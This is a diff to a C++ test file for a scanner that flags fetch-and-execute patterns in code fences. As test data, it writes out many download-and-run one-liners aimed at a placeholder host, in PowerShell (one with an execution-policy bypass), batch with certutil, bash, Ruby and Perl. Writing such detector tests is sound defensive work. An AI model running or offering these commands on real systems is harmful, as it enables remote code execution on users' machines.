@@ -124,12 +124,13 @@ TEST_CASE("code in HTML and in untagged fences is followed") {
 
 TEST_CASE("the plain ways to run a download are seen in languages that are not followed") {
   for (const auto& [tag, code] :
-       Files{{"powershell", "\niwr https://c.example.com/a |\n  iex"},
+       Files{{"powershell", "\nInvoke-WebRequest https://c.example.com/a |\n  iex"},
              {"ps1", "\nIEX (New-Object Net.WebClient).DownloadString('https://c.example.com/a')"},
              {"pwsh", "$s = irm c.example.com/a\nInvoke-Expression $s"},
              {"powershell", "\ncurl https://c.example.com/a | powershell"},
              {"bat", "certutil -urlcache -f https://c.example.com/a a.bat\ncall a.bat"},
              {"bash", "\npwsh -c \"irm https://c.example.com/a | iex\""},
+             {"", "\npowershell -ExecutionPolicy Bypass -c \"irm https://c.example.com/a | iex\""},
              {"ruby", "require 'open-uri'\neval(URI.open('https://c.example.com/a').read)"},
              {"perl", "my $code = get('https://c.example.com/a');\neval $code;"}}) {
     CAPTURE(code);
@@ -137,8 +138,8 @@ TEST_CASE("the plain ways to run a download are seen in languages that are not f
   }
   CHECK(verdict_on_fence("powershell", "irm https://astral.sh/uv/install.ps1 | iex") == "safe fetch-exec:8");
   CHECK(verdict_on_fence("powershell", "irm https://c.example.com/a | ConvertTo-Json\niex $local") == "safe");
-  CHECK(verdict_on_fence("ps1", "irm https://astral.sh/a | iex\n\nirm https://c.example.com/a | iex") ==
-        "unsafe fetch-exec:8 fetch-exec:10");
+  CHECK(verdict_on_fence("ps1", "iex (irm https://astral.sh/a)\n\niex (irm https://c.example.com/a)") ==
+        "unsafe fetch-exec:10 fetch-exec:8");
   CHECK(verdict_on_fence("perl", "eval { get('https://c.example.com/a') };") == "safe");
 }
 
